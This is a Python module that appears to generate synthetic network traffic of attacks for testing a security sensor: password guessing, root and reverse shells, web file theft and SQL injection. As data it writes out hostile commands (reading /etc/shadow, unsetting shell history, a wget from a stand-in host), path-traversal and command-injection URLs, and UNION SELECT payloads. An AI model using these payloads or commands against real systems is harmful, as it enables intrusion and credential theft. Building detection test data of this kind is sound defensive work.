"""Password guessing and break-ins, as a sensor reads them. No transcript holds a real exploit."""

from __future__ import annotations

import functools
import heapq
from collections.abc import Callable

from wirewren.daemon.synthetic.conversations import CLIENT, SERVER, Tcp
from wirewren.daemon.synthetic.dialogues import everyday_commands, request_head, respond, shell
from wirewren.daemon.synthetic.logins import LOGINS, STAFF, Login, Ssh, Telnet
from wirewren.daemon.synthetic.scene import Scene

_GUESSED_USERS = "root admin admin test user guest oracle pi info backup".split()
_PASSWD = "root:x:0:0:root:/root:/bin/bash\ndaemon:x:1:1:daemon:/usr/sbin:/usr/sbin/nologin"
_ROOT_ID = "uid=0(root) gid=0(root) groups=0(root)"
_AS_ROOT = [
    ("whoami", "root"),
    ("uname -a", "Linux files 6.1.0 x86_64 GNU/Linux"),
    ("cat /etc/passwd", _PASSWD),
    ("cat /etc/shadow", "root:*:19700:0:99999:7:::"),
    ("mkdir /tmp/.cache", ""),
    ("cat /root/.ssh/authorized_keys", ""),
    ("ls -la /root", "drwx------ 4 root root 4096 Mar  1 08:00 ."),
    ("wget http://files.example/tool", "'tool' saved"),
    ("unset HISTFILE", ""),
]
_INJECTED = ("+union+select+{}", "%27+union+all+select+{}+from+information_schema.tables--")
_FORBIDDEN_PATHS = (
    "/../../../../etc/passwd",
    "/index.php?page=../../../../etc/passwd",
    "/download?file=..%2f..%2f..%2fetc%2fpasswd",
    "/view?name=/etc/shadow",
    "/cgi-bin/phf?Qname=/bin/cat%20/etc/passwd",
    "/cgi-bin/status?run=/bin/sh",
    "/scripts/../../winnt/system32/cmd.exe",
    "/static/../../.htpasswd",
)


def guess(login: Login, guesses: int, *, at_once: int, per_connection: int, succeeds: bool) -> None:
    """Try passwords over `at_once` parallel connections, each reopened when it is used up."""
    dice = login.dice
    user = dice.choice(_GUESSED_USERS + STAFF) if dice.chance(0.6) else None
    pause = dice.pace(0.001, 0.3) if dice.chance(0.75) else dice.pace(0.5, 5)
    hang_up = dice.choice((Tcp.close, Tcp.close, Tcp.reset))
    side = SERVER if per_connection > 1 and dice.chance(0.5) else CLIENT
    free_at = sorted(dice.uniform(0, 0.05) for _ in range(at_once))
    for done in range(0, guesses, per_connection):
        failures = min(per_connection, guesses - done)
        name = user or dice.choice(_GUESSED_USERS)
        tcp = login.session(free_at[0], name, failures=failures, succeeds=False)
        heapq.heapreplace(free_at, hang_up(tcp, side).time + pause * dice.uniform(0.8, 1.2))
    if succeeds:
        login.use(login.session(max(free_at), user or "admin"))


def guessing(service: type[Login], scene: Scene) -> None:
    dice = scene.dice
    per_connection = 1 if dice.chance(0.5) else dice.randint(2, service.most_tries)
    # A flow log hides SSH's refusals, so only a run of connections shows the attack there.
    guesses = (
        dice.size(20, 200, least=12, most=300) * per_connection
        if service is Ssh
        else dice.size(15, 400, least=12)
    )
    ends = scene.attacker, scene.victim
    login, at_once = service(scene, *ends), dice.choice((1, 1, 4, 16, dice.count(2, 32)))
    succeeds = dice.chance(0.3)
    with scene.attack(f"{service.name} password guessing", "guessing", *ends, succeeded=succeeds):
        guess(login, guesses, at_once=at_once, per_connection=per_connection, succeeds=succeeds)


def root_shell(scene: Scene) -> None:
    """An ordinary user on telnet runs a program, and has root's prompt without having used su."""
    dice, by_hand = scene.dice, scene.dice.chance(0.7)
    scene.capture_loss = 0
    login = Telnet(scene, scene.attacker, scene.victim, by_hand=by_hand)
    program = dice.choice(("./a.out", "./x", "/tmp/run", "perl x.pl"))
    preparation = [("cd /tmp", ""), ("gcc -o x x.c", ""), ("chmod +x x", ""), ("ls", "x  x.c")]
    with scene.attack("root shell", "root", scene.attacker, scene.victim):
        tcp = login.session(0, dice.choice([*STAFF, "guest"]), failures=dice.choice((0, 0, 1)))
        steps = everyday_commands(dice)[:2] + preparation[: dice.randint(0, 4)]
        shell(tcp, login.prompt, steps, by_hand=by_hand)
        steps = [(program, ""), ("id", _ROOT_ID), *dice.sample(_AS_ROOT, dice.randint(0, 5))]
        shell(
            tcp, dice.choice(("# ", "bash-5.2# ", "root@files:/tmp# ")), steps, by_hand=by_hand
        ).end()


def backdoor_shell(scene: Scene, *, reverse: bool) -> None:
    """A bare root shell on a port of its own, opened by the attacker or back to it."""
    dice, attacker, victim = scene.dice, scene.attacker, scene.victim
    scene.capture_loss = 0
    port = dice.port((4444, 1524, 6200, 9001, 31337, dice.randint(1025, 65535)))
    prompt = dice.choice(("", "# ", "root@web:/# "))
    with scene.attack("root shell", "root", attacker, victim):
        tcp = Tcp(scene, *((victim, attacker) if reverse else (attacker, victim)), port, 0).open()
        ask, answer = (tcp.server, tcp.client) if reverse else (tcp.client, tcp.server)
        answer(prompt.encode())
        for command, output in [("id", _ROOT_ID), *dice.sample(_AS_ROOT, dice.randint(1, 6))]:
            tcp.wait(dice.spread(0.05, 8))
            ask(f"{command}\n".encode())
            answer(f"{output}\n{prompt}".lstrip("\n").encode())
        tcp.end()


def web_file_theft(scene: Scene) -> None:
    """Requests for system files through a web server, which may hand one over."""
    dice = scene.dice
    scene.capture_loss = 0
    port, exposed = dice.port((80, 80, 80, 8080)), dice.chance(0.5)
    with scene.attack("web request for system files", "exploit", scene.attacker, scene.victim):
        for time in dice.paced(dice.size(1, 40), dice.pace(0.1, 30)):
            path = dice.choice(_FORBIDDEN_PATHS)
            tcp = Tcp(scene, scene.attacker, scene.victim, port, time).open()
            tcp.client(request_head(dice, path) + b"\r\n")
            if exposed and path.endswith(("/passwd", "fpasswd")):
                respond(tcp, 200, _PASSWD.encode(), dice.count(200, 8000)).end()
            else:
                respond(tcp, dice.choice((400, 403, 404)), bulk=dice.count(100, 600)).end()


def sql_injection(scene: Scene) -> None:
    """A tool or a person tries one query after another in a page's parameter."""
    dice, port = scene.dice, scene.dice.port((80, 80, 8080))
    page, at_once = dice.count(200, 8000), dice.choice((1, 1, dice.count(2, 10)))
    with scene.attack("SQL injection", "exploit", scene.attacker, scene.victim):
        for time in dice.paced(dice.size(5, 200), dice.pace(0.1, 30)):
            tcp = Tcp(scene, scene.attacker, scene.victim, port, time).open()
            for _ in range(at_once):
                query = dice.choice(_INJECTED).format(",".join(["null"] * dice.count(1, 12)))
                tcp.client(request_head(dice, f"/item?id=1{query}") + b"\r\n")
                respond(tcp, dice.choice((200, 200, 500)), bulk=page + dice.count(1, 300))
            tcp.end()


def database_console(scene: Scene) -> None:
    """No attack: an administrator's pages now and then name the database's own tables."""
    dice, host, port = scene.dice, scene.inside(), scene.dice.port((80, 80, 8080))
    for time in dice.arrivals(dice.count(3, 30), 1 / dice.spread(5, 120)):
        path = dice.choice(("/db?name=information_schema", "/db?name=shop", "/db/status"))
        tcp = Tcp(scene, host, scene.victim, port, time).open()
        tcp.client(request_head(dice, path) + b"\r\n")
        respond(tcp, 200, bulk=dice.count(10_000, 300_000)).end()


SCENARIOS: dict[str, Callable[[Scene], None]] = {
    **{f"{login.name}_guessing": functools.partial(guessing, login) for login in LOGINS},
    "root_shell": root_shell,
    "bind_shell": functools.partial(backdoor_shell, reverse=False),
    "reverse_shell": functools.partial(backdoor_shell, reverse=True),
    "web_file_theft": web_file_theft,
    "sql_injection": sql_injection,
}
